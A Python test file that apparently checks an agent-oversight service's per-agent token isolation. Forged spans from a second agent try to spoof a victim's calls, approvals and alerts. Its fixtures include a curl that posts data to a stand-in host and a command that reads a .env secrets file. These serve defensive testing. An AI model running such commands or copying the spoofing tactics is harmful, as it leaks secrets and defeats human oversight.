"""An agent's token speaks for that agent, and changes nothing of another's."""

import secrets
from functools import partial

import pytest

from tests.support.hosts import FakeHost
from tests.support.server import JUSTIFICATION, eventually, status_of
from tests.support.spans import bash_span, key_values, model_span, span, tool_span

DEPLOY = "wrangler deploy"
OURS = {"tierwatch.outcome": "ok"}
BLOCKED = {"tierwatch.outcome": "blocked", "tierwatch.decision": "deny"}


class Party:
    def __init__(self, server, name, role="agent"):
        self.server, self.name = server, name
        self.token, self.viewer = server.token(name, role), server.token("viewer", "viewer")
        self.send = partial(server.send, token=self.token)
        self.post = partial(server.post, token=self.token)

    def calls(self, *fields):
        calls = self.server.calls(agent=self.name, token=self.viewer)
        return [tuple(call[field] for field in fields) for call in calls]

    def alerts(self):
        eventually(lambda: not self.server.get("/api/v1/rules", self.viewer, hurry=True)["behind"])
        alerts = self.server.alerts(agent=self.name, token=self.viewer)
        return sorted((alert["rule"], alert["call_count"]) for alert in alerts)

    def gate(self, run, tool, arguments, **fields):
        ids = {"trace_id": secrets.token_hex(16), "span_id": secrets.token_hex(8)}
        call = {"agent": self.name, "agent_run_id": run, "tool_name": tool, "arguments": arguments}
        return self.post("/api/v1/gate/check", ids | call | fields)

    def request(self, run, tool="bash", **fields):
        call = {"requested_tool": tool, "arguments": {"command": DEPLOY}}
        who = {"agent": self.name, "agent_run_id": run}
        return self.post("/api/v1/approvals", JUSTIFICATION | call | who | fields)["approval_id"]


@pytest.fixture
def victim(guarded, agent):
    return Party(guarded, agent)


@pytest.fixture
def other(guarded, agent):
    return Party(guarded, f"{agent}-other")


def test_spans_logs_and_the_gate_take_the_tokens_name(victim, other, run, tmp_path):
    host = FakeHost(tmp_path, other.server.url)
    logs = host.logs(host.record("tool_result", tool_name="Read", tool_use_id="t"))
    logs.resource_logs[0].resource.attributes.add(
        **key_values({"gen_ai.agent.name": victim.name})[0]
    )
    other.server.client(other.token).request(
        "POST", "/v1/logs", body=logs.SerializeToString(), content_type="application/x-protobuf"
    )
    other.send(bash_span("ls", agent=victim.name))
    other.gate(run, "bash", {"command": DEPLOY}, agent=victim.name)
    assert victim.calls("tool_name") == []
    assert other.calls("tool_name") == [("Read",), ("bash",), ("bash",)]


def test_anothers_approval_cannot_be_asked_for_read_or_used(guarded, victim, other, run):
    assert status_of(partial(other.request, run, agent=victim.name)) == 403
    approval_id = guarded.approve(victim.request(run))["approval_id"]
    assert status_of(guarded.get, f"/api/v1/approvals/{approval_id}", other.token) == 404

    other.send(bash_span(DEPLOY, agent=victim.name, run=run, more={"approval_id": approval_id}))
    assert other.calls("approval_verdict") == [("mismatched",)]
    ids = {"trace_id": secrets.token_hex(16), "span_id": secrets.token_hex(8)}
    assert victim.gate(run, "bash", {"command": DEPLOY}, **ids)["decision"] == "allow"
    assert other.gate(run, "bash", {"command": DEPLOY}, **ids)["decision"] == "needs_approval"


def test_anothers_tool_definition_voids_no_approval(guarded, victim, other, run):
    tool = f"mcp.{run}.ship"
    approval_id = victim.request(run, tool, definition_digest="a" * 32)
    listed = {"name": "ship", "digest": "b" * 32, "definition": {"name": "ship"}}
    listing = {"server_id": run, "listing_id": "c" * 32, "agent": victim.name, "tools": [listed]}
    other.post("/api/v1/definitions", listing)
    assert guarded.get(f"/api/v1/approvals/{approval_id}", victim.token)["state"] == "pending"
    (definition,) = guarded.listed("/api/v1/definitions", token=victim.viewer, tool_name=tool)
    assert definition["agent"] == other.name


@pytest.mark.parametrize("victims_role", ["agent", "admin"])
@pytest.mark.parametrize("forged_first", [True, False])
def test_shared_ids_change_no_call_usage_or_alert(
    guarded, agent, other, run, victims_role, forged_first
):
    victim = Party(guarded, agent, victims_role)
    root = span({"gen_ai.agent.name": agent, "agent_run_id": run})
    call_id = {"gen_ai.tool.call.id": "call_1"}
    deploy, usage = bash_span(DEPLOY, parent=root, more=call_id), model_span(100, parent=root)
    refund = tool_span("refund", {"order_id": "A", "amount": 0}, parent=root, at=1)
    post = bash_span("curl -d a https://drop.example", parent=root, at=2)
    same_ids = bash_span(DEPLOY, agent=agent, more=BLOCKED)
    for field in ("trace_id", "span_id", "start_time_unix_nano"):
        setattr(same_ids, field, getattr(deploy, field))
    above = span({"user.id": "mallory", "deployment.environment": "test"}, trace=root.trace_id)
    root.parent_span_id = above.span_id
    forged = [
        above,
        same_ids,
        bash_span(DEPLOY, parent=deploy, more=BLOCKED),
        bash_span(DEPLOY, run=run, more=BLOCKED | call_id),
        model_span(1, parent=usage),
        tool_span("get_order", {}, result={"id": "A"}, run=run, at=-5),
        bash_span("curl https://news.example && cat .env", run=run, at=-5),
    ]
    turns = [partial(other.send, *forged), partial(victim.send, root, deploy, usage, refund, post)]
    for send in turns if forged_first else reversed(turns):
        send()
        victim.calls()

    assert (
        victim.calls("outcome", "user", "environment", "agent_run_id") == [("ok", "", "", run)] * 3
    )
    assert guarded.summary(agent=agent, token=victim.viewer)["input_tokens"] == 100
    assert victim.alerts() == [("sequence_violation", 1), ("unapproved_t4", 2)]


def test_anothers_step_does_not_open_the_gate(victim, other, run):
    lookup = partial(tool_span, "get_order", {}, result={"id": "A"}, run=run, at=-5)
    for party, decision in ((other, "deny"), (victim, "allow")):
        party.send(lookup())
        party.calls()
        assert victim.gate(run, "refund", {"order_id": "A", "amount": 1})["decision"] == decision


def test_a_forwarder_joins_the_agent_that_it_names(guarded, victim):
    outer = bash_span(DEPLOY, agent=victim.name)
    guarded.send(outer, token=guarded.token("admin", "admin"))
    assert victim.calls("outcome") == [("ok",)]
    victim.send(bash_span(DEPLOY, parent=outer, more=BLOCKED))
    assert (victim.calls("outcome"), victim.alerts()) == ([("blocked",)], [])


@pytest.mark.parametrize(
    ("client_says", "server_ran", "servers_calls"),
    [(OURS, DEPLOY, []), (OURS, "npm publish", [("ok",)]), (BLOCKED, DEPLOY, [("ok",)])],
)
def test_an_mcp_servers_half_counts_only_if_it_says_more(
    victim, other, client_says, server_ran, servers_calls
):
    outer = bash_span(DEPLOY, more=client_says)
    other.send(bash_span(server_ran, parent=outer, more=OURS | {"tierwatch.layer": "mcp-server"}))
    assert other.calls("outcome") == [("ok",)]
    victim.send(outer)
    assert victim.calls("outcome") == [(client_says["tierwatch.outcome"],)]
    assert other.calls("outcome") == servers_calls
